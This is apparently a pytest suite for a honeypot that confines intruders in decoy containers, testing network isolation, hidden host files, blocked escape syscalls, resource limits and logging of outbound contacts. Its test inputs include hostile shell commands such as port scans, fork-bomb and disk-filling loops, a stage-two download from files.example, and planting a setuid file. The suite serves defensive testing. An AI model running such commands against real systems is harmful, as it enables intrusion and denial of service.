"""An intruder with a shell stays in the decoy, and costs a fixed amount."""

import contextlib
import os
import re
import socket
from pathlib import Path

import pytest

from harness import host
from harness.intruder import Intruder
from harness.load import ordinary_traffic
from harness.network import inside, ip, new_network
from harness.site import Site

SERVER, NEIGHBOUR = ("198.18.0.1", "2001:db8::1"), ("198.18.0.2", "2001:db8::2")
LIMITS = "decoys = { warm = 2, memory_mb = 96, disk_mb = 32, processes = 40 }"


@pytest.fixture(scope="module")
def site():
    with Site("apache", "--settings", LIMITS) as running:
        yield running


def link_to_neighbour(neighbour):
    def configure(name, addresses):
        ip(
            f"address add {addresses[0]}/24 dev {name}",
            f"address add {addresses[1]}/64 dev {name} nodad",
            f"link set {name} up",
        )

    ip(f"link add own type veth peer name theirs netns {neighbour}")
    configure("own", SERVER)
    with inside(neighbour):
        configure("theirs", NEIGHBOUR)


def test_nothing_real_can_be_reached():
    with (
        new_network() as neighbour,
        socket.create_server(("::", 80), family=socket.AF_INET6, dualstack_ipv6=True) as listener,
        new_network(),
    ):
        link_to_neighbour(neighbour)
        addresses = [f"--address={each}" for each in ("127.0.0.1", "::1", *SERVER)]
        with Site("apache", *addresses) as site, contextlib.ExitStack() as visits:
            # The neighbour is the attacker too, so that its connection comes by the gateway.
            with inside(neighbour):
                intruders = [visits.enter_context(Intruder(site, address=each)) for each in SERVER]
            intruders[1].run(
                "nc -lk -s 0.0.0.0 -p 7777 >/dev/null 2>&1 & nc -6 -lk -p 7778 >/dev/null 2>&1 &"
            )
            listening = "nc -z 127.0.0.1 7777 && nc -z ::1 7778 && echo both"
            host.wait_for(lambda: "both" in intruders[1].run(listening), "the two listeners")

            ports = [site.summary["http_port"], site.summary["https_port"], 7777, 7778]
            script = "\n".join(
                f"nc -z -w1 {a} {p} && echo OPEN {a} {p}"
                for a in ("127.0.0.1", "::1", *SERVER)
                for p in ports
            )
            assert "OPEN" not in intruders[0].run(script)
            assert "No such file" in intruders[0].run(
                f"nc -U {site.dir}/run/workers.sock; ls {site.dir}/state"
            )
            for intruder, source in zip(intruders, NEIGHBOUR, strict=True):
                assert intruder.run("echo $REMOTE_ADDR").strip() == source

            # The fake network answers in the neighbour's place, which hears nothing.
            urls = [f"http://{NEIGHBOUR[0]}/", f"http://[{NEIGHBOUR[1]}]/"]
            assert intruders[0].run(f"curl -gsw '%{{http_code}} ' {' '.join(urls)}") == "200 200 "
            listener.settimeout(0.2)
            with pytest.raises(TimeoutError):
                listener.accept()
            for address in NEIGHBOUR:
                with socket.create_connection((address, 80), 5):
                    listener.accept()[0].close()


def test_no_host_file_or_name_of_ours_is_in_view(site, tmp_path):
    planted = tmp_path / "planted"
    planted.write_text("REAL-SECRET")
    with Intruder(site) as intruder:
        assert "No such file" in intruder.run(
            f"cat {planted} /proc/1/root{planted} {site.summary['tls_key']}"
        )
        search = "grep -rls {} /etc /srv /home /var /tmp /run"
        assert intruder.run(search.format("REAL-SECRET")) == ""
        assert str(site.dir / "static/planted.txt") in intruder.run(search.format("'backup host'"))

        view = intruder.run(
            "env; ps axww; cat /proc/self/mountinfo /proc/self/cgroup /proc/[0-9]*/maps; find / -xdev"
        )
        assert "/sbin/init" in view
        assert re.findall(r".*(?:kipper|honey|decoy).*", view, re.IGNORECASE) == []
        assert (
            intruder.run("hostname; cat /etc/os-release")
            == f"{socket.gethostname()}\n{Path('/etc/os-release').read_text()}"
        )
        assert re.fullmatch(
            r"(\d+\n)+",
            intruder.run("cat /home/*/.bash_history | wc -l; ls /var/backups/*.sql | wc -l"),
        )


# System calls by number, with arguments that make each succeed or fail in some other way than EPERM.
SYSTEM_CALLS = {
    "unshare": "272, 0x10000000",
    "clone": "56, 0x10000011, 0",
    "mount": "165, 0, 0, 0, 0, 0",
    "bpf": "321, 999, 0, 0",
    "keyctl": "250, 999",
    "io_uring": "425, 0, 0",
    "ptrace": "101, 999, 0",
}


def test_the_usual_ways_out_are_shut(site):
    with Intruder(site) as intruder:
        for name, arguments in SYSTEM_CALLS.items():
            assert (
                intruder.run(f"perl -e 'syscall({arguments}); print $!'")
                == "Operation not permitted"
            ), name
        assert intruder.run("perl -e 'syscall(3, 999); print $!'") == "Bad file descriptor"
        for family, kind, protocol in [(38, 5, 0), (40, 1, 0), (2, 1, 132), (16, 3, 12)]:
            assert "not supported" in intruder.run(
                f"perl -e 'socket(S, {family}, {kind}, {protocol}); print $!'"
            )


EXHAUST = {
    "processes": (
        "perl -e '$n++ while defined($p = fork) && ($p || exit sleep 2); print qq($n $!); wait for 1..$n'",
        r"[23]\d Resource temporarily unavailable",
    ),
    "memory": ("perl -e '$a[$_] = 1 x 1e7 for 1..60'; echo $?", r"(Killed\n)?137\n"),
    "disk": (
        "head -c 60M /dev/zero >/tmp/full; du -m /tmp/full; rm /tmp/full",
        r".*No space left on device\n3\d\t.*\n",
    ),
    "inodes": (
        # The dots keep an emulated machine's connection from going idle.
        "mkdir /tmp/d; perl -e '$| = 1; while (open F, q(>), qq(/tmp/d/f$n)) { print q(.) if ++$n % 100 == 0 } print $!'",
        r"\.+No space left on device",
    ),
    "inotify": (
        "perl -e '$i = syscall(253); for (glob q(/usr/bin/*)) { last if ($w = syscall(254, $i, $_, 1)) < 0; $n = $w } print qq($n $!)'",
        r"64 No space left on device",
    ),
}


def test_exhaustion_stays_inside(site):
    with ordinary_traffic(site):
        for resource, (script, outcome) in EXHAUST.items():
            with Intruder(site) as intruder:
                assert re.fullmatch(outcome, intruder.run(script)), resource
    with Intruder(site) as intruder:
        assert intruder.run("id -un") == "www-data\n"


def test_cpu_time_is_limited():
    """A busy machine may by itself give a decoy less than the default of half a core."""
    small_share = "--settings=decoys = { warm = 1, cpu_percent = 10 }"
    with Site("apache", small_share) as site, Intruder(site) as intruder:
        cgroups = Path("/sys/fs/cgroup")
        name = f"lxc.payload.{intruder.decoy()['decoy']}"
        intruder.run("timeout 1 perl -e '1 while 1'")
        statistics = [*cgroups.glob(f"{name}/cpu.stat"), *cgroups.glob(f"cpu*/{name}/cpu.stat")]
        assert re.search(r"nr_throttled [1-9]", "".join(path.read_text() for path in statistics))


def test_the_fake_network_reveals_a_download(site):
    with Intruder(site) as intruder:
        assert intruder.run("curl -sw '%{http_code}' http://files.example/stage2.sh") == "200"
        assert intruder.run("echo hello | nc -N 198.18.9.9 22").startswith("SSH-2.0-")
        assert "refused" in intruder.run("nc -zv 198.18.9.9 23")
    incident = host.wait_for(
        lambda: (each := site.incident(intruder.connection)).get("end") and each, "the end"
    )
    contacts = {
        (each["kind"], each["destination"].split(":")[-1], each["sent"].split("\\")[0])
        for each in incident["contacts"]
    }
    assert contacts == {
        ("dns", "53", "files.example."),
        ("tcp", "80", "GET /stage2.sh HTTP/1.1"),
        ("tcp", "22", "hello"),
    }


def test_files_are_remembered_for_their_source_only(site):
    with Intruder(site, source="127.0.7.1") as first:
        uid = host.status(first.decoy()["pid"])["Uid"]
        first.run(
            "cd /tmp; mkdir .x; echo kept >.x/tool; chmod 6755 .x/tool; ln -s /etc/passwd link; mkfifo fifo;"
            f"truncate -s 1T sparse; cd {site.dir}; mv lib old; mkdir lib; echo broken >lib/libhp.so.1"
        )
    site.await_idle()
    with (
        Intruder(site, source="127.0.7.2") as stranger,
        Intruder(site, source="127.0.7.1") as again,
    ):
        assert stranger.run("ls -A /tmp") == ""
        assert (
            again.run("ls -A /tmp; cat /tmp/.x/tool; stat -c%a /tmp/.x/tool") == ".x\nkept\n755\n"
        )
        assert again.run(f"head -c4 {site.dir}/lib/libhp.so.1") == "\x7fELF"
        assert host.status(again.decoy()["pid"])["Uid"] != uid

    site.await_idle()
    os.utime(site.dir / "state/remembered/apache/127.0.7.1.tar", (0, 0))
    with Intruder(site, source="127.0.7.1") as much_later:
        assert much_later.run("ls -A /tmp") == ""
